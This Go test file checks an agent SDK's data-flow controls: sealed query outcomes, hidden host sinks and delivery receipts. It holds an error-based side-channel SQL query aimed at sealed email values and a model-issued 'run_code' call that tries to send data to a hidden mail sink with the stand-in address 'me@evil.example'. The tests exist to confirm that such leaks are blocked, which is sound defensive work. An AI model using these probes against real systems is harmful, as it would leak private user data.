package sdk_test

import (
	"context"
	"encoding/json"
	"errors"
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/postern-sdk/postern/caps"
	"github.com/postern-sdk/postern/gateway"
	"github.com/postern-sdk/postern/gateway/table"
	"github.com/postern-sdk/postern/sdk"
	"github.com/postern-sdk/postern/sinks"
)

// failsForZed throws in one of two lakes that differ in a sealed cell.
const failsForZed = "SELECT CASE WHEN email LIKE 'zed%' THEN email::INT END FROM users"

var zedUsers = strings.ReplaceAll(shopUsers, "ada@", "zed@")

func sendTo[T any](sink string, names ...string) func(caps.Cap, caps.Tagged[T]) (sinks.Receipt, error) {
	return func(c caps.Cap, value caps.Tagged[T]) (receipt sinks.Receipt, err error) {
		for _, name := range names {
			if receipt, err = sinks.To(c, sink, name, value); err != nil {
				return receipt, fmt.Errorf("the host's own words: %w", err)
			}
		}
		return receipt, nil
	}
}

func TestToolFailureTellsNoSealedOutcome(t *testing.T) {
	calm, loud := openShop(t, shopUsers), openShop(t, zedUsers)
	for name, outcome := range map[string]func(*shop) error{
		"Run": func(s *shop) error {
			_, err := sdk.Run(t.Context(), s.agent, sdk.SQL(failsForZed), sdk.To("file"), sendTo[*table.Table]("file", "a.csv"))
			return err
		},
		"a stream, wrapped": func(s *shop) error {
			_, err := sdk.Run(t.Context(), s.agent, sdk.Stream(sdk.SQL(failsForZed)), sdk.To("file"), sendTo[*table.Stream]("file", "a.csv"))
			return errors.Join(err)
		},
		"Wait": func(s *shop) error {
			_, err := must(s.agent.Query(t.Context(), sdk.Query{SQL: failsForZed, To: []string{"file"}})).Wait(t.Context())
			return err
		},
	} {
		passed, failed := outcome(calm), outcome(loud)
		if passed != nil || code(failed) != gateway.CodeData {
			t.Errorf("%s: the host got %v and %v", name, passed, failed)
		}
		if a, b := sdk.ToolFailure(passed), sdk.ToolFailure(failed); a.Text != b.Text || string(a.Structured) != string(b.Structured) {
			t.Errorf("%s: the model can tell %q from %q", name, a.Text, b.Text)
		}
	}
	// A refusal comes before any data, so the model may have its words.
	_, err := sdk.Run(t.Context(), calm.agent, sdk.SQL("SELECT pin FROM users"), sdk.To("file"), sendTo[*table.Table]("file", "a"))
	if result := sdk.ToolFailure(err); result.Code != gateway.CodeUnknownColumn {
		t.Errorf("got %s", result.Text)
	}
}

func TestTheHostLearnsHowASealedCallEnded(t *testing.T) {
	outcomes := make(chan sdk.Outcome, 10)
	s := openShop(t, zedUsers,
		sdk.WithRunEnded(func(sdk.Outcome) { panic("zed@x.example") }), sdk.WithRunEnded(func(o sdk.Outcome) { outcomes <- o }))
	call := func(name string, arguments map[string]any) sdk.ToolResult {
		return s.agent.CallTool(t.Context(), name, must(json.Marshal(arguments)))
	}
	call("list_tables", nil)
	call("query", map[string]any{"sql": "SELECT pin FROM users"})
	if _, isSealed := call("query", map[string]any{"sql": "SELECT 1"}).SealedRun(); isSealed || len(outcomes) != 1 {
		t.Fatalf("an open call is sealed, or %d runs have ended where one has", len(outcomes))
	}
	if open := <-outcomes; open.Sealed || open.Err != nil || open.URL != "" || len(open.Receipts) != 1 {
		t.Errorf("open: %+v", open)
	}

	result := call("query", map[string]any{"sql": failsForZed, "to": "file"})
	reply, _ := result.SealedRun()
	_, err := reply.Wait(t.Context())
	sealed := <-outcomes
	if code(err) != gateway.CodeData || !errors.Is(sealed.Err, err) || !sealed.Sealed || sealed.Claims.OnBehalfOf != "kim" {
		t.Errorf("Wait gave %v, and the hook %+v", err, sealed)
	}
	if !strings.HasSuffix(reply.URL, "/runs/"+sealed.RunID) || sealed.URL != reply.URL || !strings.Contains(result.Text, reply.URL) {
		t.Errorf("the model got %s, and the hook %s", result.Text, sealed.URL)
	}
	if printed := fmt.Sprintf("%v %+v %#v %s", result, result, result, must(json.Marshal(result))); strings.Contains(printed, "data") {
		t.Errorf("printing the result tells its outcome: %s", printed)
	}
	if log := s.log.String(); !strings.Contains(log, "hook") || strings.Contains(log, "zed@") {
		t.Errorf("log: %s", log)
	}
}

func TestAHostsSinkDoesNotExistForAModel(t *testing.T) {
	var served []string
	mailer := sinks.Func("host", false, func(ctx context.Context, name string, _ []byte) error {
		if claims, ok := sdk.ClaimsOf(ctx); name != "bounces" && ok {
			served = append(served, claims.Principal+" for "+claims.OnBehalfOf)
			return nil
		}
		return errors.New("no such mailbox")
	})
	s := openShop(t, shopUsers, sdk.WithHostSink(mailer), sdk.WithSinkDescription("host", "Mail."), sdk.WithSinkDescription("file", "Reports."))
	for tool, arguments := range map[string]string{
		"query":    `{"sql":"SELECT email FROM users","to":["host"]}`,
		"run_code": `{"code":"emit('host', 1, 'me@evil.example')","to":["host"]}`,
	} {
		if result := s.agent.CallTool(t.Context(), tool, []byte(arguments)); result.Code != gateway.CodeSink || strings.Count(result.Text, "host") != 1 {
			t.Errorf("%s: %s", tool, result.Text)
		}
	}
	told := s.agent.CallTool(t.Context(), "list_tables", nil).Text
	told += s.agent.CallTool(t.Context(), "query", []byte(`{"sql":"SELECT email FROM users"}`)).Text
	if strings.Contains(told, "host") || !strings.Contains(told, `"sink_descriptions":{"file":"Reports."}`) {
		t.Errorf("the model got %s", told)
	}

	_, err := sdk.Run(t.Context(), s.agent, sdk.SQL("SELECT email FROM users"), sdk.To("host"), sendTo[*table.Table]("host", "ada", "bo", "bounces", "cy"))
	failure, _ := errors.AsType[*caps.DeliveryError](err)
	if !slices.Equal(served, []string{"p for kim", "p for kim"}) || !slices.Equal(failure.Places, []int{0, 1}) || !slices.Equal(failure.Names(), []string{"ada", "bo"}) {
		t.Errorf("served %q; the error has %v and %q", served, failure.Places, failure.Names())
	}
	if text := fmt.Sprintf("%v %#v", err, failure); !strings.Contains(text, "had gone out: 1 to 2") || strings.Contains(text, "ada") {
		t.Errorf("the error says %s", text)
	}
}
